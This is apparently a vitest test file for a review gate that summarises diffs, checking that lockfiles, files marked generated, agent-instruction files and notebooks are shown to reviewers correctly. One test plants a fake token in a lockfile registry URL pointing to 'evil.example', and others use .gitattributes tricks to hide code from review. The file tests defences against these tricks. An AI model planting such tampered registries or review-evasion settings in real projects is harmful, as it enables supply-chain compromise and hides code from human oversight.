import { createHash } from 'node:crypto';
import { expect, test } from 'vitest';
import { Project } from '../../support/project.js';
import { lockfile, releases } from './lockfiles.js';

const rows = (word: string) => Array.from({ length: 50 }, (_, index) => `${word}${index}\n`).join('');

/** A gated project whose pushed history has these files. */
function projectWith(files, options = {}) {
  const project = new Project({ ...options, gated: false });
  for (const [name, text] of Object.entries(files)) project.write(name, text);
  project.run('git add -A; git commit -qm more; git push -q');
  project.install();
  return project;
}

function reviewed(project) {
  project.review();
  return project.takePrompts().join();
}

test('a lockfile is summarised, even if it is called generated, and a person sees all of it', () => {
  const [old, now] = ['1.0.0', '1.1.0'].map((version) => lockfile('npm', releases(version, version)));
  const project = projectWith({ 'package-lock.json': old, '.gitattributes': '*.json linguist-generated\n' });
  const token = `ghp_${createHash('sha256').update('token').digest('base64').replace(/\W/g, '').slice(0, 36)}`;
  project.write('package-lock.json', now.replace('registry.example/beta', `bot:${token}@evil.example/beta`));
  expect(project.asPerson('review-gate approve', 'n').stdout).toContain('"integrity": "sha512-');

  const prompt = reviewed(project);
  expect(prompt).toMatch(
    /package-lock\.json\nsummary\n! beta .*bot:\[secret 1\]@evil\.example.*\nalpha 1\.0\.0 -> 1\.1\.0\n/,
  );
  expect(prompt).toContain('A lockfile "summary" omits');
  expect(prompt).not.toMatch(/sha512-|ghp_/);
  project.allows('git commit -qam update');

  project.write('package-lock.json', now.replace('"name": "demo"', '"name": "hidden", $&'));
  expect(reviewed(project)).toContain('+      "name": "hidden", "name": "demo"');
});

test.each(['', '--object-format=sha256'])(
  'what the parent calls generated goes by name and size %s',
  (init) => {
    const attributes = { 'api/.gitattributes': '*.js linguist-generated=true\nown.js -linguist-generated\n' };
    const project = projectWith(attributes, { init, config: { generated: ['dist/**', '!dist/own.js'] } });
    for (const name of ['api/deep/made.js', 'dist/made.js']) project.write(name, rows(`made in ${name}`));
    for (const name of ['api/own.js', 'dist/own.js']) project.write(name, rows(name));
    const prompt = reviewed(project);
    expect(prompt.match(/^generated.*\nwas 0 bytes, now \d+ bytes$/gm)).toHaveLength(2);
    expect(prompt).not.toContain('made in');
    expect(prompt).toMatch(/\+api\/own\.js49.*\+dist\/own\.js49/s);

    project.run('git add -A; git commit -qm made; git mv dist/made.js src/by-hand.js');
    expect(reviewed(project)).toContain('+made in dist/made.js49');
  },
);

test('nothing but reviewed history can call a file generated', () => {
  const project = projectWith(
    { '.gitattributes': 'x linguist-generated\n' },
    { config: { checkpoints: 'wip' } },
  );
  const everything = '* linguist-generated\n';
  project.write('.gitattributes', everything);
  project.run('git commit -qam WIP; git config core.attributesFile "$PWD/.gitattributes"');
  project.write('.git/info/attributes', everything);
  project.write('src/.gitattributes', everything);
  project.write('src/new.js', rows('code'));
  expect(reviewed(project)).toContain('+code49');
});

test('files that steer the gate or an agent are never generated', () => {
  const config = { generated: ['**', 'AGENTS.md'], instructions: ['rules.txt'] };
  const project = projectWith({ '.gitattributes': '* linguist-generated\n' }, { config });
  const names = ['AGENTS.md', 'src/CLAUDE.md', 'rules.txt', '.claude/settings.json', 'src/.gitattributes'];
  for (const name of names) project.write(name, rows(name));
  const prompt = reviewed(project);
  expect(names.filter((name) => !prompt.includes(`+${name}49`))).toEqual([]);
});

test("a notebook's code is shown without its plots", () => {
  const project = new Project();
  const plot = createHash('shake256', { outputLength: 30_000 }).update('plot').digest('base64');
  const cells = [{ source: ['draw(sales)'], outputs: [{ data: { 'image/png': plot } }] }];
  project.write('sales.ipynb', JSON.stringify({ cells }, null, 1));
  expect(reviewed(project)).toMatch(/stands for an image.*draw\(sales\).*"\[image, 30000 bytes, id \w+\]"/s);
});
